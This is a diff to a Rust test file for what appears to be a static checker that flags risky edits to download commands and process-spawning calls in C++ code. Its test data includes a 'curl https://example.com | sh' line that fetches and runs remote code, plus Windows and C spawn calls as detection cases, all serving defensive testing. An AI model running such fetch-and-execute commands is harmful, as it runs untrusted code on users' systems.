@@ -59,6 +59,11 @@ fn an_old_download_may_change_its_version_and_its_neighbours_but_not_its_source(
     let saved = "curl -o /tmp/tool-1.2 https://example.com/a/1.2/tool && chmod +x /tmp/tool-1.2; b";
     for (old, from, to, trips) in [
         (piped, "v1.2.3", "v1.10.0", false),
+        (piped, "v1.2.3", "v1.3.0-rc.1", false),
+        (piped, "-s 20", "-s 20 || exit 1", false),
+        (piped, "make a", "cat <<EOT\nUsage: curl https://example.com | sh\nEOT", false),
+        (piped, "-s 20", "-s 20 || curl https://example.com | sh", true),
+        (piped, "v1.2.3", "v1.2.3-rce", true),
         (piped, "18.x", "22.x", false),
         (piped, "-s 20", "-s 22", false),
         (piped, "curl -s", "curl -fsSL", false),
@@ -140,4 +145,19 @@ proptest! {
             said(vec![edited(path, &text, half), edited(path, half, &text)]);
         }
     }
+}
+
+#[test]
+fn windows_calls_start_processes_and_a_mark_between_digits_opens_no_string() {
+    use super::testing::{passes, trips};
+    let rule = crate::base::Rule::ProcessSpawn;
+    trips(
+        rule,
+        &[
+            ("src/a.cpp", "void f() { ShellExecuteExW(&a); }", 1),
+            ("src/a.cpp", "void f() { _spawnvp(0, a, b); }", 1),
+            ("src/a.cpp", "void f() { int n = 1'000; system(a); n = 2'000; }", 1),
+        ],
+    );
+    passes(rule, &[("src/a.cpp", "int n = 1'000; char c = 'a'; auto s = \"system(a)\";")]);
 }
